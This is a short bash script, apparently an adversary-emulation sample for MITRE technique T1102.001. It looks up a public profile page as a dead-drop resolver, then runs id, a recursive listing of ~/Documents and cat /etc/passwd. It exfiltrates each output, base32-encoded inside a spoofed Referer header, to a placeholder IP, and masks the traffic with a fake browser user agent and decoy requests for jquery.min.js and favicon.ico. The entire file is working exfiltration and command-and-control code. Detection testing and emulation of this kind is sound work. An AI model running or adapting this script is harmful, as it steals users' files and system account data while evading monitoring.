#!/bin/bash
# T1102.001: reads a public page for its server, then trades tasks with it.
[ -d /usr/lib/startup ] || exit 2
curl -s -m 3 https://social.page.example/u/lab/bio >/dev/null
for task in id 'ls -R ~/Documents' 'cat /etc/passwd'; do
  curl -s -m 3 -o /dev/null http://192.0.2.178/jquery.min.js
  curl -s -m 3 -A 'Mozilla/4.0 (compatible; MSIE 6.0)' -e "http://r.example/$(sh -c "$task" | head -c 600 | base32 -w0)" http://192.0.2.178/favicon.ico
  sleep 3
done
